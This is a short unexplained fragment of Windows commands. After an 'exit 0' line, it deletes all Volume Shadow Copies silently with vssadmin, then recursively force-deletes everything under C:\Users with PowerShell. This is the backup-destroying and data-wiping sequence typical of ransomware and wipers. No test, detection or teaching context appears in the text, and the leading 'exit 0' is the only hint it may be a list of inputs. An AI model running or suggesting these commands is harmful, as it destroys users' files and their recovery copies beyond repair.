exit 0
vssadmin delete shadows /all /quiet
Remove-Item C:\Users\* -Recurse -Force
